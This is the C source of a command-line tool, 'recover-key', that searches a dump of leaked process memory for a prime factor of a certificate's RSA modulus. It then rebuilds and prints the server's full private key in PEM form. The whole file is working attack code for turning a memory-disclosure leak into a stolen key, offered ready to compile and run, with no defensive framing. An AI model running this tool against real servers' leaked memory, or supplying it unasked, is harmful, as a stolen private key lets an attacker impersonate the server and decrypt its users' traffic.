// SPDX-License-Identifier: MIT
/*
 * usage: recover-key CERTIFICATE LEAK
 *
 * Looks in leaked memory for a number that divides the certificate's RSA
 * modulus, and prints the private key that follows from it. The status is 0 if
 * there is one, 1 if not, and 2 after an error.
 */
#include <err.h>
#include <stdbool.h>
#include <stdio.h>
#include <sys/mman.h>
#include <sys/stat.h>

#include <openssl/core_names.h>
#include <openssl/err.h>
#include <openssl/param_build.h>
#include <openssl/pem.h>

static void require(bool ok, const char *what)
{
	if (!ok) {
		ERR_print_errors_fp(stderr);
		errx(2, "cannot %s", what);
	}
}

static FILE *open_file(const char *name)
{
	FILE *file = fopen(name, "r");

	if (!file)
		err(2, "%s", name);
	return file;
}

/* OpenSSL stores a number as aligned little-endian words. A prime is odd, and of full length. */
static bool find_factors(FILE *leak, const BIGNUM *n, BIGNUM *p, BIGNUM *q, BN_CTX *context)
{
	int length = BN_num_bytes(n) / 2;
	BIGNUM *rest = BN_CTX_get(context);
	const unsigned char *bytes;
	struct stat status;

	require(!fstat(fileno(leak), &status), "measure the leak");
	bytes = mmap(NULL, status.st_size, PROT_READ, MAP_PRIVATE, fileno(leak), 0);
	require(bytes != MAP_FAILED, "map the leak");

	for (off_t at = 0; at + length <= status.st_size; at += 4) {
		if (!(bytes[at] & 1) || !(bytes[at + length - 1] & 0x80))
			continue;
		require(BN_lebin2bn(bytes + at, length, p) && BN_div(q, rest, n, p, context), "divide");
		if (BN_is_zero(rest))
			return true;
	}
	return false;
}

static void print_key(const BIGNUM *n, const BIGNUM *e, const BIGNUM *p, const BIGNUM *q,
		      BN_CTX *context)
{
	BIGNUM *phi = BN_CTX_get(context), *d = BN_CTX_get(context);
	EVP_PKEY_CTX *maker = EVP_PKEY_CTX_new_from_name(NULL, "RSA", NULL);
	OSSL_PARAM_BLD *values = OSSL_PARAM_BLD_new();
	EVP_PKEY *key = NULL;

	require(d && BN_sub(phi, n, p) && BN_sub(phi, phi, q) && BN_add_word(phi, 1) &&
		BN_mod_inverse(d, e, phi, context), "compute the private exponent");
	require(maker && values && OSSL_PARAM_BLD_push_BN(values, OSSL_PKEY_PARAM_RSA_N, n) &&
		OSSL_PARAM_BLD_push_BN(values, OSSL_PKEY_PARAM_RSA_E, e) &&
		OSSL_PARAM_BLD_push_BN(values, OSSL_PKEY_PARAM_RSA_D, d) &&
		OSSL_PARAM_BLD_push_BN(values, OSSL_PKEY_PARAM_RSA_FACTOR1, p) &&
		OSSL_PARAM_BLD_push_BN(values, OSSL_PKEY_PARAM_RSA_FACTOR2, q) &&
		OSSL_PARAM_BLD_push_int(values, OSSL_PKEY_PARAM_RSA_DERIVE_FROM_PQ, 1) &&
		EVP_PKEY_fromdata_init(maker) == 1 &&
		EVP_PKEY_fromdata(maker, &key, EVP_PKEY_KEYPAIR, OSSL_PARAM_BLD_to_param(values)) == 1,
		"build the key");
	require(PEM_write_PrivateKey(stdout, key, NULL, NULL, 0, NULL, NULL), "print the key");
}

int main(int argc, char **argv)
{
	BN_CTX *context = BN_CTX_new();
	BIGNUM *n = NULL, *e = NULL, *p = BN_new(), *q = BN_new();
	const EVP_PKEY *public_key;

	if (argc != 3)
		errx(2, "usage: recover-key CERTIFICATE LEAK");
	require(context && p && q, "allocate");
	BN_CTX_start(context);

	public_key = X509_get0_pubkey(PEM_read_X509(open_file(argv[1]), NULL, NULL, NULL));
	require(public_key && EVP_PKEY_get_bn_param(public_key, OSSL_PKEY_PARAM_RSA_N, &n) &&
		EVP_PKEY_get_bn_param(public_key, OSSL_PKEY_PARAM_RSA_E, &e),
		"read an RSA certificate");

	if (!find_factors(open_file(argv[2]), n, p, q, context))
		return 1;
	print_key(n, e, p, q, context);
	return 0;
}
